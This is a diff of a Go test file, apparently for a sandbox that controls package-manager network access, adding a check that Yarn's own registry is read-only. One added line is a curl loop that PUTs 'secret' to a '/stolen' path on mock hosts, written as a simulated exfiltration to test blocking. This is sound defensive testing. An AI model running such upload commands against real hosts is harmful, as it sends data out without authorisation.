@@ -91,7 +91,7 @@ func TestAManagerNeverComesFromTheProjectsRegistry(t *testing.T) {
 	}
 }
 
-func TestYarnsOwnRegistryNeedsNoQuestion(t *testing.T) {
+func TestYarnsOwnRegistryNeedsNoQuestionAndIsReadOnly(t *testing.T) {
 	t.Parallel()
 	user, registry := withManagers(t)
 	own, other := mocknet.NewServer(t, "yarn"), mocknet.NewServer(t, "other")
@@ -104,6 +104,8 @@ func TestYarnsOwnRegistryNeedsNoQuestion(t *testing.T) {
 		t.Error(got)
 	}
 	p.Run(t, "--allow", other.Name, "yarn", "install").Prints(t, own.Name+"\n"+other.Name+"\n")
+	const upload = `for host; do curl -s -o /dev/null -w '%{http_code} ' -X PUT -d secret https://$host/stolen; done`
+	p.Run(t, "--network", "deny", "--allow", other.Name, "sh", "-c", upload, "sh", own.Name, other.Name).Prints(t, "403 200 ")
 }
 
 func TestAGlobalInstallIsThisProjectsAlone(t *testing.T) {
